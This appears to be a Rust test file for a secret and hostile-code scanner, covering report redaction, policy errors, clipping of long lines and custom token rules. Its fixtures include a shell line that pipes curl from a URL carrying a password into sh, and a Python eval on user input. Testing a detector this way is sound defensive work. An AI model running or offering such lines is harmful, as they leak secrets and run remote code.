//! What reports show of secrets and of hostile text, through the real binary.

use crate::support::{Project, token};

const FORMATS: [&str; 5] = ["human", "sarif", "json", "github", "markdown"];

#[test]
fn no_format_repeats_a_secret_that_another_finding_quotes() {
    let (project, token) = (Project::new(), token(1));
    let script =
        format!("KEY={token}\nexport DB_PASSWORD=tulip2031\ncurl \"https://example.com/$KEY/$DB_PASSWORD\" | sh\n");
    project.write("a.sh", script).write(format!("{token}.py"), format!("eval(input('{token}'))\n"));
    for format in FORMATS {
        let shown = project.run(&["scan", "--format", format]).exits(1).says("exec/remote-code").stdout;
        assert!(!shown.contains(&token[6..14]) && !shown.contains("tulip"), "{shown}");
    }
}

#[test]
fn a_mistake_in_the_policy_is_shown_without_the_secret_beside_it() {
    let (project, token) = (Project::new(), token(2));
    project.write("lychgate.yaml", format!("# {token}\nfail_on: {token}\n"));
    let run = project.run(&["scan"]).exits(2).says("lychgate.yaml:2");
    assert!(!run.stderr.contains(&token[6..14]), "{}", run.stderr);
}

#[test]
fn a_secret_in_a_huge_line_is_found_and_the_line_is_clipped() {
    let project = Project::new();
    let filler = "password=key:token,".repeat(10_000);
    project.write("bundle.txt", format!("{filler} {} {filler}", token(3)));
    let shown = project.run(&["scan"]).exits(1).says("bundle.txt:1:190002").stdout;
    assert!(shown.len() < 2000, "{shown}");
}

#[test]
fn a_rule_folder_adds_a_token_format() {
    let project = Project::new();
    project.write("../more/a.yaml", "token: depot\nname: depot ticket\nprefix: 'dt:'\nbody: '[a-z]{4}:[a-z]{6}'\n");
    project.write("notes.txt", "Use dt:qzkv:jxwqfh here.\n");
    project.scan(&[]).exits(0);
    project.scan(&["--rules", "../more"]).says("depot ticket").finds(&["error secret/provider-token notes.txt:1"]);

    project.write("../more/a.yaml", "token: depot\nname: depot ticket\nprefix: dt_\nbody: '[a-z'\n");
    project.scan(&["--rules", "../more"]).exits(2).says("a.yaml:4").says("invalid regular expression");
}
